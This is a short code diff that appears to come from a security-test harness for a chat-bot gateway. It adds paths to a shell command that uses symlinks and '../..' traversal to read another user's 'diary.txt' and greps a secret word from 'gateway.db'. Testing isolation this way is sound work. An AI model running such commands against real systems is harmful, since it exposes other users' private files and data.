@@ -10,6 +10,7 @@ async def plant(bot, victim):
 def tools(victim):
     folders = (victim.root / "workspace", f"../../{victim.profile}/workspace")
     paths = ["diary.txt", *(f"{folder}/diary.txt" for folder in folders), "link/diary.txt"]
+    paths += [f"#{victim.chat}/diary.txt", f"#Group1/{folders[1]}/diary.txt"]
     database = victim.root.parent.parent / "gateway.db"
     shell = f"ln -sfn {folders[0]} link; cat {' '.join(paths)}; grep -a {victim.word} {database}*"
     shell += f" {victim.root}/versions/*"
